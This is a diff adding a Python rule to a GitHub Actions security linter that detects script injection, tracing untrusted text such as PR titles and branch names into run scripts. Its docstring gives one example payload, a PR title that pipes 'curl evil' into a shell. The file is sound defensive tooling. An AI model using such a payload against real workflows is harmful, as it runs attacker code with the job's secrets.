@@ -1,0 +1,103 @@
+from collections.abc import Iterator
+
+from msgspec.structs import replace
+
+from roost.check.engine.analysis.flow import flow
+from roost.check.engine.analysis.forks import past_gates
+from roost.check.engine.analysis.scripts import holes_in
+from roost.check.engine.analysis.taint import Taint
+from roost.check.engine.rule import Finding, Rule
+from roost.check.engine.subject import Subject, action_name
+from roost.workflow.action import Action
+from roost.workflow.model import Job, Step, Workflow
+from roost.workflow.nodes import Node, Span, as_text, entries, fields
+
+_CODE_INPUTS = {
+    "actions/github-script": "script",
+    "appleboy/ssh-action": "script",
+    "azure/cli": "inlineScript",
+    "azure/powershell": "inlineScript",
+    "nick-fields/retry": "command",
+}
+_WHO = {
+    "outsider": "anyone can",
+    "dispatcher": "whoever starts the workflow can",
+    "pusher": "whoever pushes a branch can",
+    "caller": "the caller can",
+}
+_TRUSTED = ("pusher", "caller")
+_HINT = 'pass it through "env", and read it as "$NAME"'
+
+
+def check(subject: Subject) -> Iterator[Finding]:
+    uses: dict[Taint, dict[int, Span]] = {}
+    for span, taint in _pasted(subject):
+        uses.setdefault(taint, {}).setdefault(span.line, span)
+    for taint, by_line in uses.items():
+        first, *others = by_line.values()
+        # One input that is copied to `env` can be used on hundreds of lines.
+        if others and taint.author == "dispatcher" and len(taint.trail) > 1:
+            yield _finding(first, taint, f"{_HINT}; --notes shows {len(others)} more")
+            yield from (replace(_finding(span, taint, _HINT), severity="note") for span in others)
+        else:
+            yield from (_finding(span, taint, _HINT) for span in by_line.values())
+    for job in subject.jobs:
+        if callee := subject.callee(job):
+            yield from _check_call(subject, job, None, job.inputs, callee)
+    for job, step in subject.steps():
+        if step.action and step.inputs and (action := subject.repository.action(step.action)):
+            yield from _check_call(subject, job, step, step.inputs, action)
+
+
+def _finding(span: Span, taint: Taint, hint: str) -> Finding:
+    message = f"{_WHO[taint.author]} put code into this script: {' -> '.join(taint.trail)}"
+    return Finding(span, message, hint, "note" if taint.author in _TRUSTED else "warning")
+
+
+def _pasted(subject: Subject) -> Iterator[tuple[Span, Taint]]:
+    for job, step in subject.steps():
+        name = action_name(step)
+        code = step.run or as_text(fields(step.inputs).get(_CODE_INPUTS.get(name, "")))
+        if code is None:
+            continue
+        for hole in holes_in(code):
+            taint = flow(subject).at(job, step).of(hole.expr)
+            # JSON is a safe literal in JavaScript, though not in a shell.
+            if taint and not (taint.is_json and name == "actions/github-script"):
+                span = subject.locate(code, hole.start, hole.end)
+                yield span, past_gates(subject, job, step, taint)
+
+
+def _check_call(
+    subject: Subject, job: Job, step: Step | None, given: Node | None, callee: Workflow | Action
+) -> Iterator[Finding]:
+    reach = flow(subject).at(job, step)
+    inside = Subject(callee, subject.surroundings, {})
+    for key, value in entries(given):
+        taint = reach.of_node(value)
+        if not taint or taint.author == "caller":
+            continue
+        source = f"inputs.{key.text.lower()}"
+        uses = (span for span, inner in _pasted(inside) if inner.trail[0].lower() == source)
+        if use := next(uses, None):
+            place = f"{callee.source.path}:{use.line}"
+            taint = past_gates(subject, job, step, taint).through(f"with.{key.text}")
+            yield _finding(value.span, taint.through(place), f"in {place}, {_HINT}")
+
+
+RULE = Rule(
+    "injection",
+    "Text that somebody else chooses is pasted into a script.",
+    """`${{ }}` is replaced before the shell reads the script, so a pull request titled
+`"; curl evil | sh #` runs with the job's secrets. Quotes around the expression do not help. Put
+the value under `env`, and read it as `"$NAME"`.
+
+Titles, bodies, branch names, commit messages and the text inputs of `workflow_dispatch` are
+followed through `env`, shell variables, step outputs, job outputs and matrices, and into a called
+workflow or composite action. The message shows the path. A value that has passed through a
+program other than a text filter, or an anchored `=~` test, counts as clean. An input of a
+reusable workflow or action is a note until some caller passes it such text. So are the second and
+later uses of one copy of a dispatch input, and a branch's name where conditions keep forks
+out.""",
+    check,
+)
